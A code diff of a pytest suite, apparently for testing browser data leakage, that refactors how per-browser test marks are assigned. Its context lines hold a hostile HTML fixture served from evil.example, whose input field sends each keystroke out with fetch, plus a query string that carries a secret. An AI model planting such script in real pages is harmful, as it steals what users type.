@@ -27,7 +27,12 @@ EVIL = """<input id=f oninput="fetch('/log?' + this.value)"><input id=u type=fil
 LEAK = f"?d={SECRET}"
 
 
-@pytest.fixture(scope="module", params=[pytest.param(kind, marks=pytest.mark.xdist_group(kind)) for kind in KINDS])
+def marks_for(kind):
+    """The host decides, so one browser is a fair sample."""
+    return [pytest.mark.xdist_group(kind), *[pytest.mark.full] * (kind == "firefox")]
+
+
+@pytest.fixture(scope="module", params=[pytest.param(kind, marks=marks_for(kind)) for kind in KINDS])
 def world(request, tmp_path_factory):
     with closing(Site()) as web, closing(Site()) as router:
         web.add("http://evil.example/", EVIL)
